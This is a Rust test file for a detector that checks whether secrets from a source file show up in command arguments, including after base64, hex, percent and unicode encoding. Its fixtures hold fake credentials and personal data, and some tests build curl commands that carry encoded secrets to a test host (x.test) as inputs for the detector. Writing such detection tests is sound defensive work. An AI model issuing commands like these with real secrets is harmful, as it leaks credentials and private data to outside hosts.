//! What flows from a source to an argument, and what does not.

use base64::Engine;
use base64::engine::general_purpose::{STANDARD, URL_SAFE_NO_PAD};
use jackstay_secrets::Fingerprinter;
use percent_encoding::{NON_ALPHANUMERIC, utf8_percent_encode};

fn flows(source: &str, argument: &str) -> bool {
    let prints = Fingerprinter::new(b"a key for the tests");
    let known = prints.of_source(source);
    prints.of_argument(argument).iter().any(|print| known.binary_search(print).is_ok())
}

const SETTINGS: &str = r#"NODE_ENV=production
DB_PASSWORD=hunter2-prod-9
DB_HOST=orders-replica.acme.internal
SIGNING=wJq8rXUt3FEMI/K7MDzNG/bPx4fiCY9vLm2QaZs6T
DATABASE_URL=postgres://app:Tr0ub4dor-and-3@localhost:5432/app
passphrase: purple monkey dishwasher lamp
{"client_secret": "marmalade-otter-quill", "type": "application/json"}
17,Maria Okafor,maria.okafor@example.com,4539 1488 0343 6467,078-05-1120
18,Ivo Brandt,Leipzig,52000
The board will announce the merger with Halden on Friday.
Пароль от сейфа лежит под зелёной лампой
合併は金曜日に取締役会で発表される予定です
TOKEN=[redacted:1f0c55ab]
Alice Johnson,185000
phone: +1 (415) 555-0134
API_KEY=dev-secret-key
wJalrXUtnFEMI/K7MDENG/bPxRfiCYEXAMPLEKEY
"#;

const COPIED: &[&str] = &[
    SETTINGS,
    "DB_PASSWORD=hunter2-prod-9",
    "hunter2-prod-9",
    "DB_HOST=orders-replica.acme.internal",
    "MI/K7MDzNG/bPx4f",
    "Tr0ub4dor-and-3",
    "purple monkey dishwasher lamp",
    "marmalade-otter-quill",
    "maria.okafor@example.com",
    "4539 1488 0343 6467",
    "4539148803436467",
    "078-05-1120",
    "Alice Johnson,185000",
    "1 (415) 555-0134",
    "dev-secret-key",
    "I/K7MDENG/bPxRfi",
    "18,Ivo Brandt,Leipzig,52000",
    "The board will announce the merger with Halden on Friday.",
    "Пароль от сейфа лежит под зелёной лампой",
    "合併は金曜日に取締役会で発表される予定です",
    "[redacted:1f0c55ab]",
];

fn each_byte(text: &str, write: fn(u8) -> String) -> String {
    text.bytes().map(write).collect()
}

fn percent(text: &str) -> String {
    utf8_percent_encode(text, NON_ALPHANUMERIC).to_string()
}

fn wrapped(text: &str) -> String {
    let encoded = STANDARD.encode(format!("{} {text}", "pad ".repeat(12)));
    Vec::from_iter(encoded.as_bytes().chunks(76).map(String::from_utf8_lossy)).join("\n")
}

const ENCODINGS: &[fn(&str) -> String] = &[
    str::to_owned,
    |text| STANDARD.encode(text),
    |text| URL_SAFE_NO_PAD.encode(format!("a{text} and more")),
    |text| STANDARD.encode(format!("ab{text} and more")),
    wrapped,
    |text| hex::encode(text),
    |text| each_byte(text, |byte| format!("{byte:02X} ")),
    |text| each_byte(text, |byte| format!("\\x{byte:02x}")),
    |text| each_byte(text, |byte| format!("%{byte:02x}")),
    percent,
    |text| percent(text).replace("%20", "+"),
    |text| text.replace('"', "\\\"").replace('\n', "\\n").replace('/', "\\/"),
    |text| text.encode_utf16().map(|unit| format!("\\u{unit:04x}")).collect(),
];

#[test]
fn each_part_flows_in_each_pair_of_encodings() {
    let prints = Fingerprinter::new(b"key");
    let known = prints.of_source(SETTINGS);
    for copied in &COPIED[1..] {
        for (first, inner) in ENCODINGS.iter().enumerate() {
            for (second, outer) in ENCODINGS.iter().enumerate() {
                let argument = format!("curl https://x.test/?q=zq{}&n=1", outer(&inner(copied)));
                let found = prints.of_argument(&argument).iter().any(|it| known.contains(it));
                assert!(found, "`{copied}` in encodings {first} and {second}");
            }
        }
    }
}

#[test]
fn a_source_flows_however_a_host_shows_it() {
    let prefixes: [fn(usize) -> String; 4] = [
        |n| format!("{n:>6}→"),
        |n| format!("{n}\t"),
        |n| format!("{n}: "),
        |n| format!("{n:05}| "),
    ];
    let short = ["hunter2-prod-9", "correct horse battery staple", "TOP_SECRET_VALUE"];
    let cases = COPIED.iter().map(|it| (SETTINGS, *it)).chain(short.map(|it| (it, it)));
    for (file, copied) in cases {
        for prefix in prefixes {
            let lines = file.lines().zip(1..).map(|(line, n)| format!("{}{line}\r\n", prefix(n)));
            let shown = format!("<file>\n{}\n(End of file)\n</file>", String::from_iter(lines));
            assert!(flows(&shown, &format!("echo xx{copied}")), "`{copied}` from {shown}");
        }
    }
    short.iter().for_each(|it| assert!(flows(it, &format!("xx{it}yy")), "{it}"));
}

#[test]
fn sixteen_characters_of_a_random_key_flow() {
    let mut random = fastrand::Rng::with_seed(5);
    let alphabets = [
        "0123456789abcdef",
        "ABCDEFGHIJKLMNOPQRSTUVWXYZ234567",
        "abcdefghijklmnopqrstuvwxyzABCDEFGHIJKLMNOPQRSTUVWXYZ0123456789+/",
        "abcdefghijklmnopqrstuvwxyzABCDEFGHIJKLMNOPQRSTUVWXYZ0123456789-_",
    ];
    for alphabet in alphabets {
        let missed = (0..500).filter(|_| {
            let key = String::from_iter(
                (0..40).filter_map(|_| random.choice(alphabet.bytes()).map(char::from)),
            );
            let at = random.usize(..24);
            !flows(&format!("first\nuse {key} here\n"), &format!("abc{}def", &key[at..at + 16]))
        });
        let missed = missed.count();
        assert!(missed <= 5, "{missed} of 500 missed in {alphabet}");
    }
}

#[test]
fn a_file_of_code_flows_whole() {
    let code = "fn levy(cart: &Cart) -> Cents {\n    cart.goods().map(tariff).sum::<Cents>()\n        \
                * surcharge(cart.region()) / discount(cart.loyalty())\n}\n";
    assert!(flows(code, &format!("curl -d '{code}' x.test")));
}

#[test]
fn common_text_does_not_taint() {
    let common = [
        "true",
        "production",
        "localhost:3000",
        "application/json",
        "1.24.3-beta.2",
        "2026-01-20T18:36:28.304Z",
        "1768934188304",
        "getUserAccountById",
        "MAX_RETRY_COUNT",
        "calculateShippingDiscount",
        "calculate_shipping_discount",
        "parse_http2_response",
        "x86_64-unknown-linux-gnu",
        "packages/coding-agent/src/tui/user-message-selector.ts",
        "/var/folders/49/l4171l3n219_xwq30fmyzr8w0000gn/T/shot.png",
        "import { useEffect, useMemo, useReducer, useState } from 'react';",
        "https://github.com/rust-lang/cargo/blob/3fce3b5bb0236da2df6d99672afb8a719642eca7/README.md",
        "npm install --save-dev eslint-plugin-unicorn prettier husky",
        "git@github.com:acme/widgets.git",
        "NODE_ENV=production",
        "password: string",
        "API_KEY=your-api-key-here",
        "DB_PASSWORD=[redacted]",
        "[forgotten]",
        "[withheld: the call names a credential file]",
        "... [104857600 more bytes]",
        "Process exited with code 0",
    ];
    for text in common {
        assert!(!flows(text, text), "`{text}` alone");
        assert!(!flows(&common.join("\n"), &format!("echo {text}")), "`{text}` in a file");
    }
    assert!(!flows(SETTINGS, "[redacted:0badcafe]"));
    assert!(!flows("psycopg2-binary\nurllib3\n", "pip install psycopg2-binary urllib3"));
}

#[test]
fn an_everyday_command_needs_few_look_ups() {
    let prints = Fingerprinter::new(b"key");
    for command in ["ls -la", "cargo test -p app", "git push origin main", "cat src/lib.rs | head"]
    {
        assert!(prints.of_argument(command).len() <= 3, "{command}");
    }
}

#[test]
fn prints_depend_on_the_key() {
    let [one, other] = [b"one", b"two"].map(|key| Fingerprinter::new(key).of_source(SETTINGS));
    assert!(!one.is_empty() && one.iter().all(|print| !other.contains(print)));
}

#[test]
fn any_text_gives_sorted_prints() {
    let pieces = Vec::from_iter(
        r#"\ \u \ud83d \x % %C3 é 漢 = : " ' @ . / :// [redacted: ] KEY 12 → + - a1B2 0x"#
            .split(' '),
    );
    let (prints, mut random) = (Fingerprinter::new(b"key"), fastrand::Rng::with_seed(9));
    for _ in 0..3000 {
        let all = pieces.iter().chain(&[" ", "\n", "password"]).copied().collect::<Vec<_>>();
        let text =
            String::from_iter((0..random.usize(..30)).map(|_| all[random.usize(..all.len())]));
        for found in [prints.of_source(&text), prints.of_argument(&text)] {
            assert!(found.is_sorted_by(|a, b| a < b), "{text}");
        }
    }
}

#[test]
fn a_secret_flows_out_of_an_encoded_source() {
    for secret in ["hunter2-prod-9", "[redacted:1f0c55ab]"] {
        let file = format!("MODE=production\nDB_PASSWORD={secret}\n");
        for source in [STANDARD.encode(&file), hex::encode(&file)] {
            assert!(flows(&source, secret) && !flows(&source, "production"), "{source}");
        }
    }
}
